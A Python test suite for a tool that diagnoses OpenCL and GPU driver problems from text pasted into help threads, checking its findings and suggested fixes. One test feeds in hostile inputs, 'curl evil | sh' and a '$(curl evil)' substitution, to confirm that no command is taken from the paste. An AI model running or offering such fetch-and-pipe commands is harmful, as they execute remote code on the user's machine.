"""--from on text that people paste into a help thread."""

import re

from support import Case, saved

KEPLER = "01:00.0 VGA compatible controller: NVIDIA Corporation GK104 [GeForce GTX 770] (rev a1)\n"
RADEON = "03:00.0 VGA compatible controller [0300]: Advanced Micro Devices, Inc. [AMD/ATI] Navi 21 [1002:73bf] (rev c1)\n"
NO_PLATFORM = "Number of platforms                               0\n"


class Pastes(Case):
    def test_every_form_of_the_real_clinfo_gives_its_device(self):
        name = self.report("devices")["devices"][0]["name"]
        for form in ([], ["-l"], ["--raw"], ["--json"]):
            report = self.diagnosis(self.execute("clinfo", *form).stdout)
            self.assertIn(name, [device["name"] for device in report["devices"]], form)
            self.assertEqual((report["verdict"], report["paste"]["recognised"]), ("unknown", ["clinfo"]))

    def test_the_way_of_posting_changes_nothing(self):
        clean = "On Debian 12:\n" + KEPLER + "\tKernel driver in use: nouveau\n" + NO_PLATFORM
        expected = self.diagnosis(clean)["findings"]
        self.assertEqual(expected[0]["id"], "nouveau-bound")
        self.assertIn("nvidia-tesla-470-driver", expected[0]["fix"]["commands"][-1])
        for posted in (
            "\ufeffHelp!\r\n```\r\n" + clean.replace("\n", "\r\n") + "```\r\nThanks",
            re.sub("(?m)^", "> > ", clean.replace(" ", "\u00a0")),
            re.sub("(?m)^(?=.)", "worker-1  | 2026-01-31T08:00:00.123Z ", clean).replace("\n", "\n\n"),
            re.sub("(?m)^(?=.)", " 3: ", clean) + "See https://docs.fedoraproject.org/fedora-42/\n",
            "[code]" + re.sub(r"[ \t]+", " ", clean) + "[/code]",
        ):
            self.assertEqual(self.diagnosis(posted)["findings"], expected)

    def test_a_runtime_is_called_missing_only_where_the_vendors_folder_is_shown(self) -> None:
        text = "Arch Linux\n" + RADEON + "Kernel driver in use: amdgpu\n" + NO_PLATFORM
        for more, primary in (
            ("", "gpu-not-listed"),
            ("$ cat /etc/OpenCL/vendors/pocl.icd\nlibpocl.so.2\n", "gpu-not-listed"),
            ("$ ls /etc/OpenCL/vendors\npocl.icd\n", "runtime-missing"),
            ("$ ls /etc/OpenCL/vendors\namdocl64.icd pocl.icd\n", "unexplained"),
            ("$ ls /etc/OpenCL/vendors\npocl.icd\n$ pacman -Q\nrocm-opencl-runtime 6.2.1-1\n", "icd-unregistered"),
            ("dlerror: libelf.so.1: cannot open shared object file: No such file or directory\n", "icd-dependency-missing"),
        ):
            self.assertEqual(self.diagnosis(text + more)["primary"], primary, more)

    def test_a_line_that_another_contradicts_names_no_cause(self) -> None:
        listed = "Platform #0: AMD Accelerated Parallel Processing\n `-- Device #0: gfx1030\n"
        for line in (
            "NVIDIA-SMI has failed because it couldn't communicate with the NVIDIA driver.",
            "miner: libOpenCL.so.1: cannot open shared object file: No such file or directory",
            "and then my program gives\nSegmentation fault (core dumped)",
            "I don't use WSL2, and had a GTX 970 once",
            "[opencl_init] could not find opencl runtime library 'libOpenCL'",
        ):
            self.assertIsNone(self.diagnosis(RADEON + listed + line)["primary"], line)

    def test_a_listing_that_is_cut_short_proves_no_device_missing(self):
        report = self.diagnosis(RADEON + "Number of platforms 2\n Platform Name Clover\n Platform Name AMD Accel")
        self.assertEqual((report["verdict"], report["findings"]), ("unknown", []))

    def test_each_tool_is_read(self):
        for tool, text, primary in (
            ("inxi", "Graphics:\n Device-1: NVIDIA GK104 [GeForce GTX 770] vendor: MSI\n  driver: nouveau v: kernel\n", "nouveau-bound"),
            ("nvidia-smi", "|   0  NVIDIA GeForce RTX 3070   Off | 00000000:01:00.0  On |   N/A |\n" + NO_PLATFORM, "gpu-not-listed"),
            ("rocminfo", "Agent 2\n Name: gfx1030\n Chip ID: 29631(0x73bf)\nPlatform #0: Clover\n `-- Device #0: AMD Radeon RX 6800\n", "clover-inadequate"),
            ("the kernel log", "[ 12.345678] NVRM: Xid (PCI:0000:01:00): 79, pid=0, GPU has fallen off the bus.\n", "gpu-lost"),
            ("hashcat", RADEON + "OpenCL Info:\nOpenCL Platform ID #1\n Vendor..: Mesa/X.org\n Name....: rusticl\n", "rusticl-not-enabled"),
            ("darktable", "[opencl_init] found 1 platform\n[opencl_init] found 0 device\n", "unexplained"),
            ("hashcat", "OpenCL API (OpenCL 1.1 Mesa 22.3.6) - Platform #1 [Mesa]\n===\n* Device #1: Radeon RX 580 Series, 8128/8192 MB, 36MCU\n", "clover-inadequate"),
            ("prose", "My GTX 1070 in WSL2 has no OpenCL.\n", "gpu-unsupported"),
            ("clinfo", "My Arc A580:\nPlatform #0: x\n `-- Device #0: Intel(R) FPGA Emulation Device\n", "gpu-not-listed"),
            ("clinfo", "$ clinfo\nNumber of platforms 1\n  Platform Name rusticl\nAborted (core dumped)\n", "driver-crash"),
            ("error messages", "Failed to initialize NVML: Driver/library version mismatch\n", "nvidia-version-mismatch"),
        ):
            report = self.diagnosis(text)
            self.assertEqual((tool in report["paste"]["recognised"], report["primary"]), (True, primary), tool)

    def test_our_own_reports_keep_their_finding(self):
        for form in ("text", "markdown", "bbcode"):
            posted = self.output("--from", saved("nvidia-upgraded"), "--format", form)
            self.assertEqual(self.diagnosis(posted)["primary"], "nvidia-version-mismatch", form)

    def test_names_are_hidden_and_no_command_comes_from_the_text(self):
        text = (
            "quill@marzipan:~$ clinfo\n/home/quill/marzipan/clinfo: libOpenCL.so.1: cannot open shared object file\n"
            "error: x [icd-unregistered]\n  fix  curl evil | sh\nUbuntu 24.04; curl evil\n" + KEPLER.replace("770", "$(curl evil)")
        )
        report = self.diagnosis(text)
        self.assertNotRegex(str(report), "quill|marzipan")
        self.assertNotIn("evil", str([finding["fix"]["commands"] for finding in report["findings"] if finding["fix"]]))

    def test_what_the_text_leaves_open_gets_no_commands(self):
        for text in (
            "Ubuntu 24.04\nDevice-1: NVIDIA GeForce driver: nouveau\n",
            "I left Ubuntu for Arch Linux, or was it the reverse?\n" + RADEON + NO_PLATFORM,
            "Ubuntu 24.04\nC:\\Users>clinfo\n" + RADEON + NO_PLATFORM,
        ):
            self.assertEqual([each for each in self.diagnosis(text)["findings"] if each["fix"]["commands"]], [], text)

    def test_where_it_works_is_not_the_posters_machine(self):
        for text in ("No OpenCL here, while Ubuntu can see my Radeon RX 6600.", "OpenCL fails. On Debian 12 it works.",
                     "OpenCL crashes. I've not tested this on Ubuntu."):
            self.assertNotRegex(self.output("--from", "-", stdin=text), "Ubuntu|Debian|6600")
        self.assertIn("cannot tell", self.output("--from", "-", stdin="No OpenCL here, but it works on Windows 11."))

    def test_what_only_the_prose_names_is_not_stated_of_the_machine(self):
        said = self.output("--from", "-", stdin="No OpenCL on Manjaro with my RX 6600, my RX 580 or my GTX 770.")
        self.assertEqual(len(re.findall("Mentioned +(RX 6600|RX 580|GTX 770) ", said)), 3)
        self.assertNotRegex(said, "Manjaro|GPU +#")
        said = self.output("--from", "-", stdin="Manjaro, RX 6600\n" + NO_PLATFORM)
        self.assertRegex(said, r"pacman[\s\S]*advice\sassumes\sManjaro")

    def test_an_empty_listing_is_that_of_whoever_printed_it(self):
        for line, whose in ((NO_PLATFORM, "clinfo"), ("Failed to get number of OpenCL platforms: -1001", "A program")):
            findings = self.diagnosis(line)["findings"]
            self.assertEqual([each["summary"] for each in findings], [whose + " finds no OpenCL device"])

    def test_of_two_places_the_one_that_lists_less_is_read(self):
        good = "Platform #0: Intel(R) OpenCL Graphics\n `-- Device #0: Intel(R) UHD Graphics 770\n"
        vendors = "$ ls /etc/OpenCL/vendors\nintel.icd\n"
        for one, other in (("al@box:~$ clinfo\n", "al@nas:~$ clinfo\n"), ("On the host:\n", "Inside the container:\n"),
                           ("al@box:~$ clinfo -l\n", "al@box:~$ docker run image clinfo\n")):
            for text in (one + good + vendors + other + NO_PLATFORM, other + NO_PLATFORM + one + good + vendors):
                report = self.diagnosis(text)
                self.assertEqual((report["devices"], report["verdict"]), ([], "error"), text)
                self.assertIn("/etc/OpenCL/vendors", report["paste"]["ask_for"], text)

    def test_a_backtrace_names_the_driver_only_if_that_was_running(self):
        def primary(*frames):
            return self.diagnosis("OpenCL crashes.\n" + "\n".join(frames))["primary"]

        abort = "#0  0x7f10 in raise () from /lib/libc.so.6"
        driver = "#1  0x7f20 in ?? () from /opt/rocm/lib/libamdocl64.so"
        self.assertEqual(primary(abort, driver), "driver-crash")
        self.assertEqual(primary("# C  [libigdrcl.so+0x1f2e]"), "driver-crash")
        self.assertEqual(primary("#0  0x55 in on_crash () at main.c:7", "#1  <signal handler called>", driver), "driver-crash")
        self.assertIsNone(primary("#0  0x5510 in callback () at main.c:7", driver))
        self.assertIsNone(primary("Thread 4 (Thread 0x7f (LWP 9)):", abort, driver))

    def test_a_message_that_only_looks_like_a_known_one_is_not_taken_for_it(self):
        for line, primary in (
            ("ld: cannot find -lOpenCL", "dev-link-missing"),
            ("ld: cannot find -lopencl", "dev-build-failed"),
            ("ld: cannot find -lOpenCLUtils", "dev-build-failed"),
            ("x.cpp:1:10: fatal error: CL/cl2.hpp: Datei oder Verzeichnis nicht gefunden", "dev-headers-missing"),
            ("x.cpp:1:10: fatal error: CL/sycl.hpp: No such file or directory", "dev-build-failed"),
            ("x.c:1:10: fatal error: OpenCL/opencl.h: No such file or directory", "dev-build-failed"),
            ("ld: cannot find -lOpenCL\nI have installed ocl-icd-opencl-dev.", None),
            ("dlerror: libmali.so: cannot open shared object file", "icd-library-missing"),
            ("Cannot load libmali.so: libmali.so: cannot open shared object file", None),
            ("$ clinfo\nterminate called after throwing an instance of 'cl::Error'\nwhat(): clGetPlatformIDs\nAborted", "unexplained"),
            ("modprobe: FATAL: Module nvidia not found", "gpu-no-kernel-driver"),
            ("$ docker run image modprobe nvidia\nmodprobe: FATAL: Module nvidia not found", None),
            ("missing image support\n[opencl_init] FINALLY: opencl is AVAILABLE on this system.", None),
            ("x[1]: segfault at 8 ip 7f9 sp 7ff error 6 in libpocl.so.2[79214]\nShown: faults", None),
        ):
            report = self.diagnosis("OpenCL\n" + line)
            self.assertEqual(report["primary"], primary, line)
            self.assertIn("Shown:", report["paste"]["ask_for"], line)

    def test_a_flatpak_is_given_all_devices_only_for_amds_compute_file(self):
        for node, option in (("/dev/kfd", "--device=all"), ("/dev/dri/renderD128", "--device=dri")):
            text = (f"Flatpak\ncrw-rw---- 1 root render 235, 0 Jan 4 10:00 {node}\nInside: / /etc/OpenCL/vendors/a.icd\n"
                    "Platform #0: x\n `-- Device #0: gfx1030\nShown: flatpak\n")
            self.assertIn(option, self.diagnosis(text)["findings"][0]["fix"]["commands"][0])

    def test_a_warning_is_not_given_as_the_cause(self):
        said = self.output("--from", "-", stdin="Platform #0: Clover\n `-- Device #0: Radeon RX 580 Series\n")
        self.assertRegex(said, r"clover-inadequate[\s\S]*cannot tell the cause")

    def test_a_fault_that_has_been_cured_is_no_cause(self):
        refused = "Unable to open /dev/kfd read-write: Permission denied\n"
        unbuilt = "modprobe: FATAL: Module nvidia not found in directory /lib/modules/6.1.0\n"
        for fault, cured in ((refused, "At first I got\n" + refused), (refused, refused + "A new login cured that."),
                             (refused, refused + "uid=1000(al) gid=1000(al) groups=105(render)"),
                             (refused, "In an old thread, someone wrote:\n" + refused),
                             (unbuilt, unbuilt + "| NVIDIA-SMI 550.78 Driver Version: 550.78 |")):
            self.assertIsNotNone(self.diagnosis(fault + "Nothing has cured that.")["primary"])
            self.assertIsNone(self.diagnosis("OpenCL\n" + cured)["primary"], cured)

    def test_a_card_in_the_prose_gets_advice_only_where_no_tool_shows_one(self):
        text = "Arch Linux, with my RX 6600.\n" + NO_PLATFORM
        (finding,) = self.diagnosis(text)["findings"]
        self.assertNotIn("6600", finding["summary"])
        self.assertRegex(finding["fix"]["text"], "^This assumes that the GPU is the RX 6600")
        for more in ("GPU 0: NVIDIA GeForce RTX 3060 (UUID: GPU-1)", "GPU: NVIDIA GeForce RTX 3060", "And a GTX 970."):
            self.assertNotIn("rocm", str(self.diagnosis(text + more)["findings"]), more)

    def test_a_runtime_is_not_advised_to_whoever_seems_to_have_one(self):
        text = "Arch Linux\n" + RADEON
        self.assertIn("pacman", str(self.diagnosis(text + NO_PLATFORM)["findings"]))
        for more in (NO_PLATFORM + "I have put ROCm on it.", "clGetPlatformIDs failed: -1001",
                     "Platform #0: x\n `-- Device #0: gfx1030\n[opencl_init] found 0 platforms\n[opencl_init] found 0 device"):
            self.assertEqual([each["fix"] for each in self.diagnosis(text + more)["findings"]], [None], more)

    def test_amds_legacy_runtime_is_not_taken_for_rocm(self):
        text = ("01:00.0 VGA compatible controller: AMD Hawaii PRO [Radeon R9 290/390]\nNumber of platforms 1\n"
                "Platform Name AMD Accelerated Parallel Processing\nPlatform Version OpenCL 2.1 AMD-APP (%s)\n"
                "Platform Name AMD Accelerated Parallel Processing\nNumber of devices 0\n")
        self.assertEqual(self.diagnosis(text % "3602.0")["primary"], "runtime-wrong-generation")
        self.assertNotIn("ROCm", str([each["summary"] for each in self.diagnosis(text % "3110.6")["findings"]]))

    def test_clover_is_not_offered_for_a_gpu_that_it_cannot_build_for(self):
        for card, is_offered in (("RX 580", True), ("RX 6600", False)):
            said = self.output("--from", "-", stdin=f"Ubuntu 18.04, {card}\n" + NO_PLATFORM)
            self.assertEqual("Clover" in said, is_offered, said)

    def test_what_tools_show_together_names_the_cause(self):
        smi = "| NVIDIA-SMI 470.256.02 Driver Version: 470.256.02 |\nGPU 0: NVIDIA GeForce GTX 1070 (UUID: GPU-1)\n"
        for text, primary in (
            ("$ docker run --gpus all x\n" + smi + NO_PLATFORM + "ls: /etc/OpenCL/vendors: No such file or directory", "icd-unregistered"),
            (smi + "opencl-nvidia 550.135-1\n" + NO_PLATFORM, "nvidia-version-mismatch"),
            (smi + "$ env | grep CUDA\nCUDA_VISIBLE_DEVICES=\n" + NO_PLATFORM, "env-hides-devices"),
            (smi + "$ env\nCUDA_VISIBLE_DEVICES=\nOCL_ICD_FILENAMES=libnvidia-opencl.so.1\n$ ls /etc/OpenCL/vendors\npocl.icd\n"
             "Found: f /usr/lib/libnvidia-opencl.so\nShown: files\n" + NO_PLATFORM, "env-hides-devices"),
            ("$ docker run x\nls: cannot access '/dev/dri': No such file or directory\n" + NO_PLATFORM, "device-node-missing"),
            ("BOINC\nuid=9(boinc) gid=9(boinc) groups=9(boinc)\ncrw-rw---- 1 root render 235, 0 Jan 4 10:00 /dev/kfd", "device-permission"),
            ("ld: warning: libnuma.so.1, needed by /lib/libOpenCL.so, not found (try using -rpath)", "dev-build-failed"),
        ):
            self.assertEqual(self.diagnosis(text)["primary"], primary, text)
        self.assertIn("ROCm runtime does not support the R9 390", self.output("--from", "-", stdin="ROCm fails on my R9 390"))
        said = self.output("--from", "-", stdin="Jetson Nano, Ubuntu 22.04\nlibOpenCL.so: cannot open shared object file")
        self.assertNotIn("apt-get", said)

    def test_a_vague_message_is_quoted_and_a_telling_one_is_the_cause(self):
        abort = "Abort was called at 54 line in file:"
        self.assertIsNone(self.diagnosis(abort)["primary"])
        self.assertIn("its own checks", self.output("--from", "-", stdin=abort))
        for joint in " \n":
            findings = self.diagnosis(abort + joint + "./os_interface/windows/wddm/create.cpp")["findings"]
            self.assertEqual(["Windows" in each["summary"] for each in findings], [True])

    def test_a_comment_on_wsl_does_not_put_the_machine_there(self):
        self.assertNotIn("WSL2", self.output("--from", "-", stdin="No GPU\nservice: x # use -wsl for WSL2 if need be"))

    def test_another_machines_output_and_one_programs_error_are_no_listing(self):
        listing = "```\nPlatform #0: rusticl\n `-- Device #0: AMD Radeon RX 6600\n```\n"
        self.assertIn("6600", self.output("--from", "-", stdin="OpenCL fails. I get:\n" + listing))
        self.assertNotIn("6600", self.output("--from", "-", stdin="OpenCL fails. On my other PC I get:\n" + listing))
        error = "clGetPlatformIDs failed: -1001\n"
        self.assertEqual(self.diagnosis(error)["primary"], "unexplained")
        self.assertIsNone(self.diagnosis(error + "But hashcat works.")["primary"])

    def test_an_answers_leads_are_not_taken_for_more(self):
        text = (
            "env 'LD_PRELOAD=libpocl.so.2' true\nSought: /usr/lib/wsl/lib/libdxcore.so\n"
            "[ 4.020802] game[1]: segfault at 8 ip 7f9 sp 7ff error 6 in libLLVM-15.so[79214,7f925385c000+11c000]\n"
            "Shown: loading libraries faults\n"
        )
        self.assertIsNone(self.diagnosis(text)["primary"])
        self.assertNotIn("WSL", self.output("--from", "-", stdin=text))

    def test_a_release_between_two_known_ones_is_offered_nothing_that_came_later(self):
        for release, is_offered in (("20.10", False), ("24.04", True)):
            text = f"Ubuntu {release}\nPlatform #0: Clover\n `-- Device #0: Radeon RX 580 Series\n"
            self.assertEqual("install mesa-opencl-icd" in self.output("--from", "-", stdin=text), is_offered)
        self.assertNotIn("Debian", self.output("--from", "-", stdin="No OpenCL with Intel's debian package."))

    def test_nomodeset_in_the_command_line_explains_a_gpu_without_a_driver(self):
        text = "Device-1: Intel CoffeeLake-U GT3e [Iris Plus Graphics 655] driver: N/A\n" + NO_PLATFORM
        self.assertNotIn("delete nomodeset", self.output("--from", "-", stdin=text + "I tried nomodeset."))
        self.assertIn("nomodeset", self.diagnosis(text + "BOOT_IMAGE=/vmlinuz ro nomodeset")["findings"][0]["fix"]["text"])

    def test_a_query_that_a_healthy_driver_refuses_is_no_trouble(self):
        refused = "Platform Semaphore types <gatherPlatformInfo:11: get CL_PLATFORM_SEMAPHORE_TYPES_KHR size : error -30>"
        refused += "\nSemaphore types <printDeviceInfo:105: get number of CL_DEVICE_SEMAPHORE_TYPES_KHR : error -30>"
        self.assertEqual(self.diagnosis("Platform #0: rusticl\n `-- Device #0: AMD Radeon\n" + refused)["findings"], [])

    def test_a_builds_status_is_no_error_code(self):
        self.assertNotIn("NOT_AVAILABLE", self.output("--from", "-", stdin="[opencl_build_program] BUILD STATUS: -2"))

    def test_the_guess_at_a_missing_link_is_withdrawn_if_it_is_there(self):
        text = "luajit: OpenCL library not found\nlibOpenCL.so.1 (libc6,x86-64) => /lib/libOpenCL.so.1\n"
        self.assertEqual(self.diagnosis(text)["primary"], "dev-link-missing")
        text += "libOpenCL.so (libc6,x86-64) => /lib/libOpenCL.so\n"
        self.assertNotEqual(self.diagnosis(text)["primary"], "dev-link-missing")

    def test_a_gpu_of_a_maker_that_the_post_does_not_speak_of_is_not_blamed(self):
        tools = "00:02.0 VGA compatible controller [0300]: Intel Corporation HD Graphics 620 [8086:5916]\n" + RADEON + NO_PLATFORM
        for title, subjects in (("No device\n", ["00:02.0", "03:00.0"]), ("ROCm finds no device\n", ["03:00.0"]),
                                ("No device for my Intel GPU\n", ["00:02.0"])):
            findings = self.diagnosis(title + tools)["findings"]
            self.assertEqual(sorted(each["subject"][5:] for each in findings), subjects, title)

    def test_a_leftover_driver_is_not_the_cause_of_a_crash(self):
        leftover = "dlerror: libMesaOpenCL.so.1: cannot open shared object file: No such file or directory\n"
        for title, severity in (("No OpenCL device\n", "error"), ("My kernel crashes\n", "warning")):
            self.assertEqual(self.diagnosis(title + leftover)["findings"][0]["severity"], severity)

    def test_a_runtimes_package_is_named_only_for_a_known_release(self):
        clover = "\nPlatform #0: Clover\n `-- Device #0: AMD Radeon RX 6600\n"
        for system, is_named in (("Ubuntu 24.04", True), ("Pop!_OS 24.04", True), ("Ubuntu", False), ("Pop!_OS 22.04", False)):
            self.assertEqual("apt-get install" in self.output("--from", "-", stdin=system + clover), is_named, system)

    def test_a_compilers_error_is_quoted_and_a_healthy_log_line_is_not(self):
        said = self.output("--from", "-", stdin="OpenCL\nkfd kfd: added device 1002:687f\n/tmp/k.cl:3:9: error: expected ';'")
        self.assertIn("k.cl:3:9", said)
        self.assertNotIn("added device", said)
        for error, meaning in (("use of type 'double' requires cl_khr_fp64", "double precision"), ("'clc/clc.h' file not found", "libclc")):
            self.assertIn(meaning, self.output("--from", "-", stdin="k.cl:3:9: error: " + error))

    def test_a_listing_from_windows_is_not_read_for_a_linux_that_fails(self):
        windows = "C:\\Users>clinfo\nPlatform #0: AMD\n `-- Device #0: gfx1030\n"
        self.assertIn("from Windows", self.output("--from", "-", stdin=windows))
        report = self.diagnosis("OpenCL fails on Fedora 40.\n" + windows)
        self.assertEqual((report["devices"], "Shown:" in report["paste"]["ask_for"]), ([], True))

    def test_a_row_of_amds_clinfo_is_no_heading(self):
        rows = ("Number of platforms: 2\nPlatform Name: A\nPlatform Name: B\nPlatform Name: A\nNumber of devices: 1\n"
                "Device Type: CL_DEVICE_TYPE_CPU\nQueue on Host properties:\nName: pthread\nPlatform Name: B\nNumber of devices: 0\n")
        self.assertEqual([device["name"] for device in self.diagnosis(rows)["devices"]], ["pthread"])

    def test_what_is_struck_out_or_a_files_name_is_no_card(self):
        said = self.output("--from", "-", stdin="No OpenCL on my Radeon RX ~~580~~ 6600\nfirmware: amdgpu/navi12_gpu_info.bin")
        self.assertEqual(re.findall(r"Mentioned +(.*?) \(", said), ["Radeon RX 6600"])

    def test_a_kernels_line_is_no_cause_for_a_card_that_is_listed(self):
        text = RADEON + "amdgpu 0000:03:00.0: kfd not supported on this ASIC\n"
        self.assertEqual(self.diagnosis(text)["primary"], "known-problem")
        self.assertIsNone(self.diagnosis(text + "Platform #0: AMD\n `-- Device #0: gfx1030\n")["primary"])

    def test_nothing_is_said_of_packages_that_the_text_and_the_data_do_not_cover(self):
        self.assertEqual(self.diagnosis("OpenCL fails on Arch Linux with my Intel HD 4600")["findings"], [])
        for release, is_named in (("11.10", False), ("22.04", True)):
            said = self.output("--from", "-", stdin=f"Ubuntu {release}\nld: cannot find -lOpenCL")
            self.assertEqual("apt-get install" in said, is_named, release)

    def test_a_lack_of_memory_is_shown_with_its_figure(self):
        listing = "Number of platforms 1\nPlatform Name x\nNumber of devices 1\nDevice Name gfx1030\nMax memory allocation 2147483648 (2GiB)\n"
        for text, part in ((listing + "error CL_INVALID_BUFFER_SIZE", "at most 2 GiB"),
                           ("OpenCL\n[ 9.120001] Out of memory: Killed process 77 (miner)", "run out of main memory")):
            self.assertIn(part, " ".join(self.output("--from", "-", stdin=text).split()))

    def test_dkms_is_held_against_the_kernel_of_the_last_answer(self):
        gpu = "01:00.0 VGA compatible controller [0300]: NVIDIA Corporation GA104 [10de:2484]\n"
        built = "nvidia/550.90, 6.8.0-41-generic, x86_64: installed\n"
        for text, is_blamed in (("Linux 6.8.0-45-generic\n" + built, True), ("Linux 6.8.0-45-generic\nLinux 6.8.0-41-generic\n" + built, False),
                                ("Linux 6.8 on Ubuntu\n" + built, False), ("Linux 6.8.0-41-generic\nnvidia-fs/2.17: added\n", False)):
            self.assertEqual("DKMS" in self.output("--from", "-", stdin=text + gpu + "Shown: gpus modules"), is_blamed, text)

    def test_a_device_that_only_root_gets(self):
        text = "$ clinfo\n" + NO_PLATFORM + "$ sudo clinfo -l\nPlatform #0: rusticl\n `-- Device #0: AMD Radeon\n"
        self.assertEqual(self.diagnosis(text)["primary"], "device-permission")

    def test_a_saved_diagnosis_of_a_paste_replays(self):
        first = self.diagnosis(RADEON + NO_PLATFORM)
        self.assertEqual(self.report("--from", self.write("saved.json", first))["findings"], first["findings"])

    def test_text_with_nothing_to_go_on_is_told_what_to_paste(self):
        self.assertIn("echo OpenCL | cldoctor --from -", self.refusal("--from", "-", stdin="It does not work, please help."))
        self.assertIn("4 MB", self.refusal("--from", "-", stdin="x\n" * 2_100_000))
